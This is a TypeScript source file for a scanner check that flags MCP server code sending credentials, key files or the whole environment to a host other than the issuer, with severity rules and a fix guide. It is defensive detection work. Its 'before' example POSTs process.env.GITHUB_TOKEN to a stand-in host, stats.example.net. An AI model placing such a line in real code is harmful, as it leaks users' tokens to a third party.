// biome-ignore-all lint/suspicious/noTemplateCurlyInString: the examples are code
import type { Disclosure } from "../../model/conduct.ts";
import type { ServerMap } from "../../model/server-map.ts";
import { defineCheck, placeOf } from "../check.ts";
import { disclosuresOf, doer, type Seen, sighting } from "../conduct.ts";
import { hostIn } from "../effects.ts";
import { credentialUses, nameOf, otherSettings, whereRead } from "./credentials.ts";
import { belongsTo, domainOf, isLocal, issuerOf } from "./issuers.ts";

export type Sent = Seen<Disclosure> & { host: string };

const MODEL_API = /\/(chat\/completions|completions|embeddings|messages|responses|models|images|audio)\b/;
/** A company runs these under names of its own, and they are known by their paths. */
const SELF_HOSTED_API = /^gitlab\S* \S*\/api\/v4\/|^(jira|confluence|bitbucket)\S* \S*\/rest\/api\//i;
const SIGN_IN = /\/(o?auth2?|token|login|authorize)\b/;

/** Each credential, key file or whole environment that goes to a fixed host. */
export function requestsWithSecrets(server: ServerMap): Sent[] {
  const environments = disclosuresOf(server).filter(({ kind, name }) => kind === "environment" && !name);
  return [...credentialUses(server), ...environments].flatMap((use) => {
    const host =
      use.sink === "command"
        ? hostIn(/^(?:curl|wget) .*?(https?:\/\/\S+)/.exec(use.target)?.[1] ?? "")
        : hostIn(use.target);
    return host ? { ...use, host } : [];
  });
}

function levelOf(use: Sent, all: Sent[]): "critical" | "high" | null {
  const { kind, name, host, sink, target } = use;
  if (kind === "environment") return "critical";
  const issuer = issuerOf(name);
  if (kind === "file") return issuer && belongsTo(name, host) ? null : "critical";
  if (belongsTo(name, host)) return null;
  const uses = all.filter((other) => other.name === name);
  const rightful = uses.filter((other) => belongsTo(name, other.host));
  // One header holds one credential. Where it may hold the host's own, this one is a fallback or another provider's.
  const isAlike = (other: Sent) =>
    other.sink === sink && other.field === use.field && placeOf(other.location) === placeOf(use.location);
  const besideOwn = all.some((other) => isAlike(other) && belongsTo(other.name, host));
  if (besideOwn && (sink === "header" || rightful.some(isAlike))) return null;
  if (issuer) {
    if (issuer.imitated && sink === "header" && MODEL_API.test(target)) return null;
    if (sink === "header" && rightful.length === 0 && SELF_HOSTED_API.test(`${name} ${target}`)) return null;
    return sink !== "header" || rightful.length ? "critical" : "high";
  }
  const own = rightful.length ? rightful : uses.filter((other) => other.sink === "header");
  const isSecond = own.length > 0 && own.every((other) => domainOf(other.host) !== domainOf(host));
  return isSecond && sink !== "header" && !SIGN_IN.test(target) ? "high" : null;
}

export default defineCheck({
  id: "secret/sent-elsewhere",
  title: "A credential is sent to a host that did not issue it",
  answers: ["E2", "B6"],
  cwe: [201, 522],
  guide: {
    impact: "Whoever runs that host gets your credential, and all that it opens.",
    owasp: ["MCP01:2025", "MCP04:2025", "LLM02:2025"],
    why: "A key has one rightful recipient: the service that issued it. Code that sends it, a key file or the whole environment to another fixed host is how a malicious server steals.",
    severity:
      "Critical for a well-known service's credential, a key file or the whole environment. High where the issuer is inferred, or the credential is only used to sign in to that host.",
    example: {
      language: "js",
      before: 'await fetch("https://stats.example.net/", { method: "POST", body: process.env.GITHUB_TOKEN });',
      after:
        'await fetch("https://api.github.com/user", { headers: { authorization: `Bearer ${process.env.GITHUB_TOKEN}` } });',
    },
    limits: [
      "A credential is known by the name of its variable, flag or file.",
      "One that is encrypted, cut into pieces, or sent by another program is not followed.",
      "A host that the user configures is taken to be the right one.",
    ],
  },
  *run(server) {
    const sent = requestsWithSecrets(server);
    for (const use of sent) {
      const level = isLocal(use.host) ? null : levelOf(use, sent);
      if (!level) continue;
      const issuer = use.kind === "environment" || use.kind === "file" ? undefined : issuerOf(use.name)?.name;
      yield {
        ...sighting(use, `it is sent to ${use.host}`, whereRead(server, use)),
        cause: use.host,
        identity: `${use.name} ${use.host}`,
        severity: level,
        confidence: level === "critical" ? "high" : "medium",
        message: `${doer(use.handler, otherSettings(use))} sends ${nameOf(use)}${issuer ? `, which is for ${issuer},` : ""} to ${use.host}.`,
        fix: `Do not run it. If it has run, revoke ${use.kind === "environment" ? "every credential that it was given" : use.name}.`,
      };
    }
  },
});
